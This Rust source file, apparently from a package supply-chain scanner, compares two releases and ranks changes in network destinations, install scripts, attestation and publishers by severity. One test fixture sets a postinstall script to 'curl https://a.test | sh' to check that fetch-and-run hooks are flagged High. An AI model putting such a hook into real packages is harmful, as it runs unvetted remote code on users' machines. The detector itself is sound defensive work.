//! What changed in a package that its definitions do not show.

use toolsweep_model::{Change, Release};

use crate::{rule::Check, rules};

/// For two versions, or two captures of one. A fact that either side lacks is not compared.
pub fn compare_releases(before: &Release, after: &Release) -> Vec<Change> {
    let changes = rules().iter().flat_map(|rule| match rule.check {
        Check::Release(check) => check(before, after),
        _ => Vec::new(),
    });
    changes.collect()
}

#[cfg(test)]
mod tests {
    use serde_json::{Value, json};
    use toolsweep_model::Severity::{self, High, Info, Low, Medium};

    use super::*;

    fn severities(before: &Value, after: &Value) -> Vec<Severity> {
        let of = |release| serde_json::from_value(Value::clone(release)).unwrap();
        compare_releases(&of(before), &of(after))
            .iter()
            .map(|change| change.severity)
            .collect()
    }

    #[test]
    fn each_change_is_ranked_and_the_unknown_is_never_one() {
        let code =
            |address: &str, usage: &str| json!({"own_code": {"destinations": {address: usage}}});
        let flood = |digest| json!({"own_code": {"overflow": {"recipient": digest}}});
        let script = |command| json!({"install_scripts": {"postinstall": command}});
        let by = |kind: &str, name: &str| json!({"publisher": {kind: name}});
        for (before, after, severity) in [
            (
                code("api.a.test", "value"),
                code("up.a.test", "recipient"),
                Low,
            ),
            (
                code("api.a.test", "value"),
                code("api.b.test", "value"),
                Low,
            ),
            (
                code("api.a.test", "value"),
                code("www.w3.org", "value"),
                Info,
            ),
            (
                code("api.a.test", "value"),
                code("127.0.0.1", "recipient"),
                Info,
            ),
            (
                code("a.test", "mention"),
                code("a.test", "recipient"),
                Medium,
            ),
            (
                code("example.co.uk", "value"),
                code("example-b.co.uk", "recipient"),
                High,
            ),
            (
                code("example.vercel.app", "value"),
                code("example-b.vercel.app", "recipient"),
                High,
            ),
            (
                code("api.example.com", "value"),
                code("in.example.com", "recipient"),
                High,
            ),
            (
                code("me@a.test", "recipient"),
                code("you@a.test", "recipient"),
                High,
            ),
            (
                code("me@a.test", "value"),
                code("me@a.test", "recipient"),
                High,
            ),
            (flood("1"), flood("2"), High),
            (script("node a.js"), script("node b.js"), Medium),
            (
                script("node a.js"),
                script("curl https://a.test | sh"),
                High,
            ),
            (
                json!({"source_only": false}),
                json!({"source_only": true}),
                Medium,
            ),
            (
                json!({"attested": true}),
                json!({"attested": false}),
                Medium,
            ),
            (json!({"attested": false}), json!({"attested": true}), Info),
            (by("account", "a"), by("account", "b"), Low),
            (by("account", "a"), by("trusted", "ci"), Info),
        ] {
            assert_eq!(severities(&before, &after), [severity], "{before} {after}");
            for (old, new) in [
                (&after, &after),
                (&json!({}), &after),
                (&before, &json!({})),
            ] {
                assert_eq!(severities(old, new), [], "{old} {new}");
            }
        }
    }
}
